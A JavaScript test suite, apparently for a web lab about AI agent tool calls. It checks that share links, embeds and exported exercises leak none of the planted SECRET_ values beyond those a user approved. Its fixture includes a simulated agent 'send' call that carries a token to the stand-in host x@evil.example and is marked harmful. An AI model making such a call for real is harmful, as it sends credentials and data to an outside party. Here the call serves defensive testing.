// A share holds only what its reader needs. Secrets are planted everywhere, and each share is unpacked and searched.
import assert from "node:assert/strict";
import { readFileSync } from "node:fs";
import { test } from "node:test";
import { inflateSync } from "node:zlib";
import { strFromU8, unzipSync } from "fflate";
import {
  PAGE,
  button,
  control,
  dialog,
  download,
  drop,
  eventually,
  group,
  open,
  press,
  read,
  shows,
  stored,
  unfold,
} from "./support.js";
import { hasScore, jsonFile, openTrace, workshopFile } from "./workshop.js";

const secretsIn = (text) => [...new Set(text.match(/SECRET_[A-Z0-9]+/g))].sort();

/** The text, with all that is packed in it, however deep. */
function unpacked(text) {
  const inside = (text.match(/eN[\w-]{20,}/g) ?? []).flatMap((packed) => {
    try {
      return unpacked(inflateSync(Buffer.from(packed, "base64url")).toString());
    } catch {
      return [];
    }
  });
  return [text, ...inside].join("\n");
}

const send = (to, more) => ({
  tool: "send",
  arguments: { to, token: "SECRET_TOKEN", body: "SECRET_BODY ".repeat(20) },
  ...more,
});
const WORKSHOP = workshopFile({
  title: "SECRET_TITLE",
  story: "SECRET_STORY",
  tools: [
    {
      name: "send",
      description: "SECRET_DESCRIPTION",
      level: "L2",
      approval: false,
      targets: ["{to}"],
      arguments: { to: {}, token: {}, body: {} },
      listing: { list: "SECRET_LIST", name: "send", schema: { description: "SECRET_SCHEMA" } },
      changes: ["SECRET_CHANGE"],
    },
  ],
  places: [{ match: "https://acme.example/**" }, { match: "SECRET_PLACE@clinic.example" }],
  traces: [
    { name: "one", calls: [send("https://acme.example/a?key=SECRET_QUERY")] },
    { name: "SECRET_TRACE", story: "SECRET_TALE", calls: [send("SECRET_PLACE@clinic.example")] },
    { name: "three", calls: [send("x@evil.example", { harmful: true })] },
  ],
});
const SCORE = { done: 2, stopped: 1 };
const WORDS = { title: "SECRET_TITLE", story: "SECRET_STORY", try: "SECRET_TRY", takeaway: "SECRET_TAKEAWAY" };
const SCENARIO = jsonFile("scenario.json", {
  ...JSON.parse(read("scenarios/3-lab-canary.json")),
  id: "mine",
  ...WORDS,
});

async function withEverything() {
  const page = await open(`${PAGE}?token=SECRET_ADDRESS#scenario=lab-canary`);
  await drop(page, [SCENARIO]);
  await shows(page.getByRole("alert"), /Opened the scenario/);
  await drop(page, [WORKSHOP]);
  await hasScore(page, SCORE);
  return page;
}

/** Confirms the review, and returns the secrets that it showed as going. */
async function review(page) {
  const shown = secretsIn(await group(page, "Values that go").innerText());
  await press(page, "Share these values");
  return shown;
}

async function valueSoon(page, name) {
  await eventually(() => control(page, name).inputValue(), /./);
  return control(page, name).inputValue();
}

const snippetsOf = async (page) =>
  (await valueSoon(page, "element_snippet")) + (await valueSoon(page, "iframe_snippet"));

test("a workshop's link holds the values that were shown, and gives the same score", async () => {
  const page = await withEverything();
  await press(page, "Copy link");
  await button(page, "Share these values").waitFor();
  assert.equal(await control(page, "link").count(), 0);
  const shown = await review(page);
  const link = await valueSoon(page, "link");
  assert.deepEqual(
    shown,
    ["DESCRIPTION", "PLACE", "STORY", "TALE", "TITLE", "TRACE"].map((name) => `SECRET_${name}`),
  );
  assert.deepEqual(secretsIn(unpacked(link)), shown);
  await hasScore(await open(link), SCORE);

  await page.getByLabel("SECRET_PLACE@clinic.example").uncheck();
  await unfold(page, "Left out");
  await page.getByLabel("SECRET_TOKEN").check();
  const changed = shown
    .filter((secret) => secret !== "SECRET_PLACE")
    .concat("SECRET_TOKEN")
    .sort();
  await eventually(async () => secretsIn(unpacked(await control(page, "link").inputValue())), changed);
  await hasScore(await open(await valueSoon(page, "link")), SCORE);
});

test("a figure of the score holds only targets, and a figure of one trace nothing of the others", async () => {
  const page = await withEverything();
  await press(page, "Embed");
  assert.deepEqual(await review(page), ["SECRET_PLACE"]);
  assert.deepEqual(secretsIn(unpacked(await snippetsOf(page))), ["SECRET_PLACE"]);
  await hasScore(dialog(page), SCORE);
  await press(page, "Close");

  await openTrace(page, "one");
  await press(page, "Embed");
  assert.deepEqual(await review(page), []);
  const snippets = unpacked(await snippetsOf(page));
  assert.match(snippets, /acme\.example\/a\?/);
  assert.deepEqual(secretsIn(snippets), []);
});

test("an exercise, its link and its package hold only the values that were shown", async () => {
  const page = await withEverything();
  await press(page, "Teach");
  await press(page, /My own exercise/);
  await control(page, "title").fill("Quiz");
  await press(page, "Build the policy");
  const shown = await review(page);
  assert.deepEqual(
    shown,
    ["DESCRIPTION", "PLACE", "STORY", "TALE", "TITLE", "TRACE"].map((name) => `SECRET_${name}`),
  );
  await press(page, "Add the task");
  // This task's prompt is the scenario's story.
  await press(page, "Predict the verdict");
  await shows(page.getByText(/^2\. A/), /A request on/);
  await press(page, "Share it");

  const [file] = await Promise.all([page.waitForEvent("download"), press(page, "Download for your LMS")]);
  const { "lab.html": lab, ...launch } = unzipSync(readFileSync(await file.path()));
  const packageText = Object.values(launch)
    .map((bytes) => strFromU8(bytes))
    .join("\n");
  const exercise = (await download(page, "Download the exercise")).text;
  for (const share of [exercise, await valueSoon(page, "exercise_link"), packageText]) {
    assert.deepEqual(secretsIn(unpacked(share)), shown);
  }
  assert.deepEqual(secretsIn(strFromU8(lab)), []);
  assert.doesNotMatch(unpacked(await stored(page)), /SECRET_(TOKEN|BODY|QUERY)/);
});

test("a scenario goes only with a view that shows it, and only the words that a figure shows", async () => {
  const page = await withEverything();
  for (const [view, expected] of [
    ["Reference", []],
    ["Practice", []],
    ["Explore", Object.values(WORDS).sort()],
    ["Planted text", []],
  ]) {
    await press(page, view);
    await press(page, "Copy link");
    assert.deepEqual(secretsIn(unpacked(await valueSoon(page, "link"))), expected, view);
    await press(page, "Close");
    await press(page, "Embed");
    assert.deepEqual(secretsIn(unpacked(await snippetsOf(page))), [], view);
    await press(page, "Close");
  }
});

test("of the address where the lab is published, a share holds only the origin and the path", async () => {
  const page = await open();
  await press(page, "Embed");
  for (const typed of ["https://user:SECRET_WORD@example.org/lab/?token=SECRET_ADDRESS", "example.org/lab/embed.js"]) {
    await control(page, "published_at").fill("https://elsewhere.example/");
    await eventually(() => snippetsOf(page), /elsewhere/);
    await control(page, "published_at").fill(typed);
    await eventually(
      () => snippetsOf(page),
      /"https:\/\/example.org\/lab\/embed.js"[^]*"https:\/\/example.org\/lab\/index.html"/,
    );
    assert.deepEqual(secretsIn(await snippetsOf(page)), []);
  }
});
